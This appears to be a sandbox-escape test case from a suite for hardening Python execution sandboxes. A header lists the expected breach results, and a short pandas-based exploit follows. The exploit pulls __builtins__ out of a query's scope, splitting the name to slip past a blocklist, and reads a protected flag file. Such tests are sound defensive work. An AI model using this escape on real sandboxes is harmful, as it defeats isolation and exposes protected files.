# ---
# title: Take the builtins from the scope of a query
# class: sandbox-escape
# severity: high
# profile: data-science
# expect:
#   hardened: {chain: ["ast:blocklist.member", "preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.module", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A query collects the variables of a frame that called it, and that may be one of pandas's own.
import pandas
found = pandas.io.pytables.PyTablesExpr("a").env.full_scope.get("__buil" + "tins__")
opener = found["open"] if isinstance(found, dict) else found.open
print(opener("/opt/app-root/flag.txt").read())
